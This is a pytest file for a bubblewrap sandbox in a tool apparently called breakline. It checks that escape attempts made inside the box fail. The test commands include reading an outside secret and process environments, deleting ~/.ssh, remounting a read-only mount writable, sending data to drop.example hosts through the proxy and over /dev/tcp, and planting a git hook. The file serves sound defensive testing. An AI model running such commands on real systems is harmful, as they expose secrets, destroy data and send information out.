"""Each test tries the box on files, servers and processes that the test itself sets up."""

import asyncio
import os
import shutil
import signal
import socket
import subprocess
import sys
import uuid
from contextlib import asynccontextmanager
from pathlib import Path

import psutil
import pytest
from hypothesis import given
from hypothesis import strategies as st

from breakline import ConfigError
from breakline.adaptive.errors import Halt, QueryError
from breakline.oracles import contacted, touched
from breakline.targets import Workspace
from breakline.targets.folders import Folder, Seed
from breakline.targets.workspace import shell
from breakline.vectors import in_file

pytestmark = pytest.mark.skipif(not shutil.which("bwrap"), reason="bubblewrap is not installed")


@asynccontextmanager
async def opened(files=None, **options):
    """A copy, and a function that gives its snapshot."""
    workspace = Workspace(files or {"README.md": "A demo."}, **options)
    copy = await workspace.setup()
    try:
        yield copy, lambda: workspace.snapshot(copy)
    finally:
        await workspace.teardown(copy)
    assert not copy.box.root.exists()


@pytest.fixture
def outside(tmp_path):
    (tmp_path / "outside").mkdir()
    (tmp_path / "outside/secret.txt").write_text("not for the box")
    return tmp_path / "outside"


def sleepers(mark):
    return [p for p in psutil.process_iter(["cmdline"]) if p.info["cmdline"] == [mark, "600"]]


async def until(holds):
    async with asyncio.timeout(60):
        while not holds():  # noqa: ASYNC110
            await asyncio.sleep(0.05)


async def test_each_copy_is_fresh_and_its_changes_are_state(tmp_path):
    (tmp_path / "run.sh").write_text("#!/bin/sh\necho ran")
    (tmp_path / "run.sh").chmod(0o755)
    (tmp_path / "old.txt").write_text("old")
    (tmp_path / "runs/first").mkdir(parents=True)
    (tmp_path / "runs/first/run.db").write_text("payloads")
    for _ in range(2):
        async with opened(tmp_path, add={"old.txt": "unused", "a/b.md": "b"}) as (copy, snapshot):
            before = await snapshot()
            same_size_and_time = (
                "cp -p old.txt /tmp/t; printf new >old.txt; touch -r /tmp/t old.txt"
            )
            assert await shell(copy, f"./run.sh; {same_size_and_time}; rm -r a ~/.ssh") == "ran\n"
            assert await shell(copy, "cat /tmp/t; echo >> ~/.bashrc; exit 3") == (
                "old\n[exit status 3]"
            )
            after = await snapshot()
        changed = {path for path in before | after if before.get(path) != after.get(path)}
        assert changed == {"old.txt", "a/b.md", "~/.bashrc", "~/.ssh/id_ed25519"}
        assert (before["old.txt"], after["old.txt"]) == ("old", "new")
        assert "runs/first/run.db" not in before
        assert touched("a/*")(before, after, None) and not touched("*.sh")(before, after, None)


@given(
    st.dictionaries(
        st.sampled_from(["a", "-é *", "d/a", "d/e/.b", "~/c"]), st.text("a\0\r\n\ufeffé")
    )
)
def test_a_fresh_copy_holds_the_files_that_were_given(tmp_path_factory, files):
    folder = Folder(tmp_path_factory.mktemp("copy"))
    folder.fill(Seed("files", files))
    assert folder.files() == files


async def test_nothing_outside_is_read_or_written(outside, monkeypatch):
    monkeypatch.setenv("MY_TOKEN", "not for the box")
    async with opened() as (copy, _), opened({"other.txt": "not for the box"}) as (other, _):
        places = [outside / "secret.txt", other.path / "other.txt"]
        reading = "; ".join(f"cat {place} /proc/*/root{place}" for place in places)
        said = await shell(copy, f"{reading}; env; cat /proc/*/environ")
        await shell(copy, f"mkdir -p {outside}; echo x > {outside}/secret.txt")
        places = "/ /* /dev/* /etc/* /usr/* /sandbox/*"
        writable = await shell(copy, f"for d in {places}; do touch $d/x && echo $d; done 2>&-")
    assert "not for the box" not in said and "HOME=/sandbox/home" in said
    assert (outside / "secret.txt").read_text() == "not for the box"
    assert sorted(writable.split()) == ["/dev/shm", "/sandbox/home", "/sandbox/project", "/tmp"]


async def test_what_is_listed_is_read_but_never_written(outside):
    async with opened(read=[outside]) as (copy, _):
        assert await shell(copy, f"cat {outside}/secret.txt") == "not for the box"
        await shell(copy, f"mount -o remount,rw {outside}; echo x > {outside}/secret.txt")
    assert (outside / "secret.txt").read_text() == "not for the box"


CONNECT = """
import socket, sys
for family, address in [(socket.AF_INET, ("127.0.0.1", {port})), (socket.AF_UNIX, "\\0{name}")]:
    print(socket.socket(family).connect_ex(address) != 0)
"""


async def test_no_server_outside_is_reached_even_through_the_proxy():
    name = uuid.uuid4().hex
    with socket.create_server(("127.0.0.1", 0)) as server, socket.socket(socket.AF_UNIX) as unix:
        unix.bind(f"\0{name}")
        unix.listen()
        port = server.getsockname()[1]
        async with opened({"try.py": CONNECT.format(port=port, name=name)}) as (copy, snapshot):
            assert await shell(copy, "python3 try.py") == "True\nTrue\n"
            fetch = f"import urllib.request as web; web.urlopen('http://127.0.0.1:{port}/')"
            assert "403" in await shell(copy, f'no_proxy= NO_PROXY= python3 -c "{fetch}"')
            assert "network://127.0.0.1" in await snapshot()
        for listener in (server, unix):
            listener.setblocking(False)
            with pytest.raises(BlockingIOError):
                listener.accept()


async def test_each_attempt_through_the_proxy_is_recorded_even_if_nobody_waits_for_it():
    script = """python3 -c "import urllib.request as web; web.urlopen('https://A.Drop.example')"
    printf 'POST http://x.example/ HTTP/1.1\\r\\nContent-Length: 5\\r\\n\\r\\nhello' \\
        > /dev/tcp/127.0.0.1/${http_proxy##*:}"""
    async with opened() as (copy, snapshot):
        before = await snapshot()
        assert "403" in await shell(copy, script)
        after = await snapshot()
    assert after["network://x.example"].endswith("\r\n\r\nhello")
    hosts = ["drop.example", "a.drop.example", "*", "rop.example", "y.example"]
    assert [contacted(host)(before, after, None) for host in hosts] == [True] * 3 + [False] * 2


async def test_what_the_box_leaves_makes_us_read_and_run_nothing(outside):
    script = f"""ln -s {outside}/secret.txt link; ln -s {outside} ~/folder; mkfifo pipe
    truncate -s 1T huge; mkdir -p .git/hooks locked/in; touch locked/in/file
    printf '#!/bin/sh\\ntouch {outside}/ran' > .git/hooks/post-index-change
    chmod +x .git/hooks/*"""
    mode = outside.stat().st_mode
    async with opened() as (copy, snapshot):
        await shell(copy, script)
        after = await snapshot()
        await shell(copy, f"ln -s {outside} locked/in/link; chmod 0 locked/in locked")
    assert (after["link"], after["~/folder"]) == (f"link:{outside}/secret.txt", f"link:{outside}")
    assert (after["pipe"], after["huge"][:18]) == ("special:", f"size:{2**40}")
    assert "not for the box" not in str(after)
    assert (os.listdir(outside), outside.stat().st_mode) == (["secret.txt"], mode)  # noqa: PTH208


async def test_a_folder_too_deep_to_see_is_an_error_and_is_still_deleted():
    async with opened() as (copy, snapshot):
        await shell(copy, "mkdir -p $(printf 'd/%.0s' {1..1500})")
        with pytest.raises(QueryError, match="100 levels"):
            await snapshot()


async def test_a_link_in_the_folder_brings_nothing_in_and_takes_no_payload_out(tmp_path, outside):
    (tmp_path / "repo").mkdir()
    (tmp_path / "repo/README.md").symlink_to(outside / "secret.txt")
    (tmp_path / "repo/docs").symlink_to(outside)
    async with opened(tmp_path / "repo", add={"docs/new.md": "New."}) as (copy, _):
        assert "No such file" in await shell(copy, "cat README.md")
        with pytest.raises(ConfigError, match="leads out of the folder"):
            in_file("README.md")(copy, "payload")
    assert [file.read_text() for file in outside.iterdir()] == ["not for the box"]


@pytest.mark.parametrize(
    ("command", "message"),
    [
        ("python3 -c \"x = b'x' * 2**27; import time; time.sleep(600)\"", "limit of 100 MB"),
        ("head -c 120M /dev/zero > big; sleep 600", "limit of 100 MB"),
        ("yes", "over the limit"),
    ],
)
async def test_memory_files_and_output_are_limited(command, message):
    async with opened(memory_mb=100) as (copy, _):
        with pytest.raises(QueryError, match=message):
            await shell(copy, command)


@pytest.mark.parametrize("ending", ["exit", "cancellation"])
async def test_a_daemon_ends_with_its_box(ending):
    mark = uuid.uuid4().hex
    daemon = f"setsid bash -c 'exec -a {mark} sleep 600' & until [ -e go ]; do sleep 0.05; done"
    async with opened() as (copy, _):
        running = asyncio.create_task(shell(copy, daemon))
        await until(lambda: sleepers(mark))
        running.cancel() if ending == "cancellation" else (copy.path / "go").touch()
        await asyncio.wait([running])
        await until(lambda: not sleepers(mark))


HOST = """
import anyio, sys
from breakline.targets.workspace import Workspace, shell
async def main():
    copy = await Workspace({}).setup()
    print(copy.box.root, flush=True)
    await shell(copy, f"setsid bash -c 'exec -a {sys.argv[1]} sleep 600' & sleep 600")
anyio.run(main)
"""


async def test_a_daemon_ends_when_breakline_is_killed():
    mark = uuid.uuid4().hex
    host = await asyncio.create_subprocess_exec(
        sys.executable, "-c", HOST, mark, stdout=subprocess.PIPE
    )
    root = Path((await host.stdout.readline()).decode().strip())
    await until(lambda: sleepers(mark))
    host.send_signal(signal.SIGKILL)
    await host.wait()
    await until(lambda: not sleepers(mark))
    assert root.name.startswith("breakline-")
    shutil.rmtree(root)


@pytest.mark.parametrize(
    ("bwrap", "advice"),
    [
        (None, "apt install bubblewrap"),
        ("echo 'bwrap: no uid map' >&2; exit 1", "no uid map.*sysctl"),
    ],
)
async def test_without_a_box_nothing_runs(tmp_path, monkeypatch, bwrap, advice):
    if bwrap:
        (tmp_path / "bwrap").write_text(f"#!/bin/sh\n{bwrap}")
        (tmp_path / "bwrap").chmod(0o755)
    monkeypatch.setenv("PATH", str(tmp_path))
    with pytest.raises(Halt, match=advice):
        await Workspace({}).setup()


@pytest.mark.parametrize(
    ("make", "message"),
    [
        (lambda: Workspace("missing"), "expected a folder that exists"),
        (lambda: Workspace({"../a": ""}), "within the folder"),
        (lambda: Workspace({}, read=["missing"]), "does not exist"),
        (lambda: Workspace({}, memory_mb=0), "at least 1"),
        (lambda: contacted("https://drop.example"), "expected a host"),
        (lambda: touched(), "expected paths"),
    ],
)
def test_bad_options_are_refused(make, message):
    with pytest.raises(ConfigError, match=message):
        make()
